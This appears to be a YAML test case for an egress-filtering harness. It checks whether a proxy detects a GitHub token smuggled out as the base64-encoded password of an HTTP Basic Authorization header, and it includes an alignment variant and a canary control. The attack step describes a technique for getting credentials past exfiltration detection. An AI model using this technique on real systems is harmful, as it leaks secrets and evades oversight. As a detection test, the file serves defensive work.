schema: 1
title: A token is the password of HTTP Basic authentication
clause: proxy-credentials
evades: egress/credential-in-a-header
technique: encoding
catches: >-
  A proxy that looks for the base64 of a token at only one alignment.
vars: {login: "git:{value}"}
variants:
  other-alignment: {login: "user:{value}"}
attack:
  vars: {value: "{github_token}"}
  steps:
    - probe:
        - fetch:
            host: allowed
            data: v1/search
            headers: {Authorization: "Basic {login|base64}"}
  breach:
    - arrived: "{value}"
control:
  vars: {value: "{canary}"}
  steps:
    - probe:
        - fetch:
            host: allowed
            data: v1/search
            headers: {Authorization: "Basic {login|base64}"}
  expect:
    - arrived: "{value}"
